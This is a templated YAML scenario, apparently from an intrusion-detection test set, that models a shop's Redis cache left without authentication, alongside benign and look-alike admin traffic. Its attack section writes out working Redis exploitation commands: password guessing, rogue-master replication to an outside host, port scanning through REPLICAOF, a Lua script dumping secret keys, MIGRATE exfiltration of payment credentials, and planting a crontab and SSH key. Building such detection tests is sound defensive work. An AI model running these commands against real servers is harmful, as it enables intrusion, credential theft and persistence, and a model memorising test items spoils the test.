title: A shop's Redis that gives every command to anyone who connects
weakness: missing authentication
cwe: 306
closed_by: A client with no password may use only the shop's own keys and everyday commands.
split: test
attack_count: 126
needs: {nc: netcat-openbsd, redis-cli: redis-tools}
values:
  folder: "/var/lib/@{pick('redis', 'kv', 'shopcache')}"
  vault: "@{pick('secret', 'credentials', 'private')}"
  gateway_key: "live_@{hex(18)}"
  smtp_password: "@{word()}-@{hex(8)}"
  products: "@{word()} @{word()} @{word()} @{word()}"
  limiter_password: "@{hex(14)}"
  backup_password: "@{hex(14)}"
  # A shell function that sends its arguments as commands, all in one message.
  send: >-
    send() { printf '%s\r\n' "$@" | nc -N @{cache.address} @{cache.redis.port}; };
hosts:
  cache:
    setup: |
      mkdir -p /var/spool/cron/crontabs /home/redis/.ssh
      chown redis: /var/spool/cron/crontabs /home/redis/.ssh
    services:
      redis:
        server: redis
        settings:
          folder: "@{folder}"
          config: |
            enable-protected-configs yes
            user backup on >@{backup_password} ~* +@all
            user limiter on >@{limiter_password} ~shop:rate:* +@all
            @[ if not weak ]
            user default on nopass ~shop:* +@read +@write +@connection -@dangerous -@scripting
            @[ endif ]
          data: |
            SET @{vault}:payment_key @{gateway_key}
            SET @{vault}:smtp_password @{smtp_password}
            SET shop:config:checkout "currency=EUR public_key=pub_@{hex(18)}"
            @[ for name in products.split() ]SET shop:price:@{name} @{number(3, 90)}.95
            @[ endfor ]
  standby:
    traced: false
    services:
      redis: {server: redis}
  office:
    traced: false
    services:
      ssh: {ports: [22], start: "exec nc -lk @{port}"}
      files: {ports: [445], start: "exec nc -lk @{port}"}
  rented:
    network: outside
    traced: false
    services:
      redis: {server: redis, ports: [8886, 8887, 9736]}

ordinary:
  read_price:
    weight: 1.5
    run: redis-cli -h @{cache.address} -p @{cache.redis.port} GET shop:price:@{pick(products.split())}
  keep_basket:
    run: "@{send} send 'SETEX shop:basket:@{hex(8)} 2 @{pick(products.split())}'"
  wrong_command:
    weight: 0.4
    run: "@{send} send '@{pick('INCR', 'LLEN', 'GETT')} shop:price:@{pick(products.split())}'"
  read_checkout:
    look_alike: true
    run: "@{send} send 'MGET shop:config:checkout shop:price:@{pick(products.split())}'"
  count_request:
    look_alike: true
    run: >-
      redis-cli -h @{cache.address} -p @{cache.redis.port} --user limiter --pass @{limiter_password} EVAL
      "local n=redis.call('incr',KEYS[1]) redis.call('expire',KEYS[1],1) return n" 1 shop:rate:@{word()}
  schedule_mail:
    look_alike: true
    run: >-
      @{send} send 'SETEX shop:job:@{hex(4)} 2 "@{number(0, 59)} 7 * * * @{pick('password-reset reminders', 'newsletter /mail/' ~ word())}"'
  save_snapshot:
    look_alike: true
    run: "@{send} send 'AUTH backup @{backup_password}' @{pick('', \"'CONFIG GET dir'\", \"'CONFIG GET dbfilename'\")} SAVE"
  copy_to_standby:
    look_alike: true
    weight: 1.5
    run: >-
      @{send} send 'AUTH backup @{backup_password}'
      'MIGRATE @{standby.address} @{standby.redis.port} shop:price:@{pick(products.split())} 0 2000 COPY REPLACE'
  failover_drill:
    look_alike: true
    weight: 0.8
    run: >-
      @{send} send 'AUTH backup @{backup_password}' 'CLIENT SETNAME scheduled-failover-drill'
      'REPLICAOF @{standby.address} @{standby.redis.port}' 'REPLICAOF NO ONE'

# Each attack puts the settings back within its one message, so that no other client meets them.
attacks:
  try_passwords:
    summary: Tries common passwords for accounts that do not exist.
    tactic: credential_access
    technique: T1110.001
    vary: {user: "@{pick('admin', 'root', 'redis')}"}
    run: >-
      @{send} send @[ for guess in ['123456', 'password', 'foobared', pick('admin', 'qwerty'), pick('letmein', 'changeme')] ]
      'AUTH @{user} @{guess}'@[ endfor ]
    sign: "AUTH @{user}"
    repeats: 5
  follow_master:
    summary: Quietens the log, names the save file as a library, and points replication at a host outside.
    tactic: command_and_control
    technique: T1105
    vary: {master: "@{pick('SLAVEOF', 'REPLICAOF')} @{rented.address} @{rented.redis.port}"}
    run: >-
      @{send} send 'CONFIG SET loglevel warning dbfilename @{pick('exp', 'shell', 'module')}.so' '@{master}'
      'REPLICAOF NO ONE' 'CONFIG SET loglevel verbose dbfilename dump.rdb'
    sign: "@{master}"
    operation: {relation: NET_CONNECT, shows: ["@{rented.address}:@{rented.redis.port}"]}
  scan_by_replica:
    summary: Quietens the log, and points replication at one port after another of an internal host.
    tactic: discovery
    technique: T1046
    vary: {verb: "@{pick('SLAVEOF', 'REPLICAOF')}"}
    run: >-
      @{send} send 'CONFIG SET loglevel warning'
      @[ for port in pick([22, 445], [445, 22]) ]'@{verb} @{office.address} @{port}' @[ endfor ]
      '@{verb} NO ONE' 'CONFIG SET loglevel verbose'
    sign: "@{verb} @{office.address}"
    operation: {relation: NET_CONNECT, shows: ["@{office.address}:"]}
  dump_secrets:
    summary: Runs a script that returns every key whose name suggests a secret.
    tactic: credential_access
    technique: T1552
    vary:
      script: >-
        local r={} for _,p in ipairs({'*passw*','*@{vault}*','*@{pick('token', 'wallet', 'ssh')}*'}) do
        for _,k in ipairs(redis.call('keys',p)) do r[#r+1]=k..'='..redis.call('get',k) end end return r
    run: redis-cli -h @{cache.address} -p @{cache.redis.port} EVAL @{script | quote} 0
    sign: "'*passw*'"
    operation: &dumped {relation: NET_SEND, shows: ["payment_key=@{gateway_key}"]}
    consequence: *dumped
  migrate_secrets:
    summary: Copies the secrets to a Redis outside.
    tactic: exfiltration
    technique: T1048.003
    vary:
      command: >-
        MIGRATE @{rented.address} @{rented.redis.port} "" 0 @{number(2, 9)}000 COPY REPLACE
        KEYS @{vault}:payment_key @{vault}:smtp_password
    run: "@{send} send '@{command}'"
    sign: "@{command}"
    operation: &migrated {relation: NET_SEND, shows: [RESTORE, "@{gateway_key}"]}
    consequence: *migrated
  save_as_crontab:
    summary: Saves the database, with a scheduled job in it, as a crontab.
    tactic: persistence
    technique: T1053.003
    vary: {name: "@{word()}"}
    run: >-
      @{send} send 'SET @{name} "\n*/@{number(2, 9)} * * * * id\n"' 'CONFIG SET dir /var/spool/cron/crontabs'
      'CONFIG SET dbfilename @{pick('root', 'redis')}' SAVE
      'CONFIG SET dir @{folder} dbfilename dump.rdb' 'DEL @{name}'
    sign: CONFIG SET dir /var/spool/cron
    operation: {relation: FILE_OPEN, shows: [/var/spool/cron/crontabs/temp]}
    consequence: {relation: FILE_WRITE, shows: [/var/spool/cron/crontabs/temp]}
  save_as_ssh_key:
    summary: Saves the database, with a public key in it, as authorized_keys.
    tactic: persistence
    technique: T1098.004
    vary: {name: "@{word()}"}
    run: >-
      @{send} send 'SET @{name} "\nssh-ed25519 AAAAC3Nz@{hex(24)}\n"' 'CONFIG SET dir /home/redis/.ssh'
      'CONFIG SET dbfilename authorized_keys' SAVE
      'CONFIG SET dir @{folder} dbfilename dump.rdb' 'DEL @{name}'
    sign: CONFIG SET dir /home/redis/.ssh
    operation: {relation: FILE_OPEN, shows: [/home/redis/.ssh/temp]}
    consequence: {relation: FILE_WRITE, shows: [/home/redis/.ssh/temp]}
